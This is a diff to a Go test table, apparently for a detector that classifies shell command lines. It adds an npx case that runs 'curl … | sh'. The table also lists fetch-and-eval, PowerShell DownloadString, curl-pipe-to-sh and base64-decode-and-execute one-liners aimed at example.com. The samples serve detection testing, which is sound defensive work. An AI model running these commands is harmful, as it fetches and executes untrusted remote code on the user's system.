@@ -29,6 +29,7 @@ var lines = []struct {
 	{`node -e "fetch('https://example.com/a').then(r => r.text()).then(eval)"`, DownloadAndRun},
 	{`iex ((New-Object Net.WebClient).DownloadString('https://example.com/a'))`, DownloadAndRun},
 	{strings.Repeat(" ", longestScript) + `curl https://example.com/a | sh`, DownloadAndRun},
+	{`npx -y -c "curl https://example.com/a | sh"`, DownloadAndRun},
 	{`echo ZWNobw== | base64 --decode | sh`, DecodeAndRun},
 	{`python -c "import base64; exec(base64.b64decode('MQ=='))"`, DecodeAndRun},
 	{`powershell -NoProfile -e ZQA=`, DecodeAndRun},
@@ -45,6 +46,7 @@ var lines = []struct {
 	{`node -e "try { require('./setup') } catch {}"`, 0},
 	{`python -c "import base64, sys; exec(open('setup.py').read())"`, 0},
 	{`powershell -ExecutionPolicy Bypass -File start.ps1`, 0},
+	{`npx garden -c "curl https://example.com/a | sh"`, 0},
 	{`tsc && chmod +x dist/index.js`, 0},
 }
 
